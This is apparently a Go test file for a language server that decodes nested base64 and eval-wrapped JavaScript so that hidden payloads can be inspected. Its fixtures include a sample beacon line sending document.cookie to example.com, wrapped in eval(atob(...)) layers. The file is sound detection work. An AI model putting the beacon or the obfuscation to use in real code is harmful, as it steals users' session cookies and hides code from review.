package lsp

import (
	"encoding/json"
	"fmt"
	"os"
	"strings"
	"testing"

	"go.lsp.dev/uri"
)

const (
	innerCode = `document.write("<b>hello</b>")`
	beacon    = `send("https://example.com/?" + document.cookie); `
)

func evalOf(code string) string { return `eval(atob("` + inBase64(code) + `"));` }

func (e *editor) decodedAt(name string, line, character int) (result decoded) {
	e.t.Helper()
	e.call("vyred/decode", e.about(name, object{"position": at(line, character)}), &result)
	return result
}

func TestTheOuterLayerIsShownAndTheDeeperNamed(t *testing.T) {
	outer := beacon + evalOf(innerCode)
	e := start(t, nil, markdown)
	e.open("a.js", evalOf(inBase64(outer)))
	result := e.decodedAt("a.js", 0, 20)
	equal(t, []string{result.Text, result.Extension, result.Limit}, fmt.Sprint([]string{outer, ".js", ""}))
	var layers []string
	for _, layer := range result.Layers {
		layers = append(layers, fmt.Sprint(layer.Depth, " ", layer.Role, " ", layer.Text))
	}
	equal(t, layers, fmt.Sprint([]string{"0 wrapper " + inBase64(outer), "1 shown " + outer, "2 deeper " + innerCode}))
	equal(t, e.hoverText("a.js", 0, 20),
		"**Decoded** by `decode.base64_js` → `decode.base64_js` (text, 104 B), with 1 deeper layer below\n\n```javascript\n"+outer+"\n```\n\n"+
			"**Deeper** by `decode.base64_js` (text, 30 B)\n\n```javascript\n"+innerCode+"\n```")

	e = start(t, nil, showing)
	e.open("a.js", evalOf(outer))
	e.apply("a.js", 0, 20, "Show decoded")
	var shown struct{ URI uri.URI }
	e.check(json.Unmarshal(e.expect("window/showDocument", "decoded").Params, &shown))
	text, err := os.ReadFile(shown.URI.FsPath())
	e.check(err)
	equal(t, string(text), outer+"\n\n──── vyred: deeper, by decode.base64_js → decode.base64_js ────\n\n"+innerCode)
}

func TestAPayloadFromTwoVariablesIsWhole(t *testing.T) {
	code := strings.Repeat("console.log('a step');\n", 400) + beacon + innerCode
	encoded := inBase64(code)
	e := start(t, nil, markdown)
	e.open("a.js", fmt.Sprintf("const a = %q;\nconst b = %q;\neval(atob(a + b));", encoded[:6000], encoded[6000:]))
	for line, character := range []int{20, 20, 1} {
		result := e.decodedAt("a.js", line, character)
		equal(t, []any{result.Text == code, result.Limit, strings.Contains(e.hoverText("a.js", line, character), code)}, "[true  true]")
	}
}

func TestALimitIsNamedWhereverAPayloadIsShown(t *testing.T) {
	code := innerCode
	for range 17 {
		code = inBase64(code)
	}
	e := start(t, nil, nil)
	e.open("a.js", `x = "`+code+`"`)
	result := e.decodedAt("a.js", 0, 20)
	for _, text := range []string{result.Limit, result.document(), e.hoverText("a.js", 0, 20)} {
		if first, _, _ := strings.Cut(text, "\n"); !strings.Contains(first, "limit of 16 layers") {
			t.Errorf("no limit in %q", first)
		}
	}
}

func TestASelectionShowsEveryPayload(t *testing.T) {
	var result decoded
	start(t, nil, nil).call("vyred/decode", object{"text": evalOf(beacon) + "\n" + evalOf(innerCode)}, &result)
	equal(t, result.Text, beacon+"\n\n"+innerCode)
}

func TestAPlainFindingGivesItsRemedy(t *testing.T) {
	e := start(t, nil, markdown)
	e.open("a.js", "eval(input)\n// vyred-ignore eval: checked\neval(input)")
	equal(t, e.hoverText("a.js", 0, 2), "**Text is run as code.** Parse the data, or call a function chosen from a table.")
	equal(t, e.hoverText("a.js", 0, 6), "")
	equal(t, e.hoverText("a.js", 2, 2), "")
}
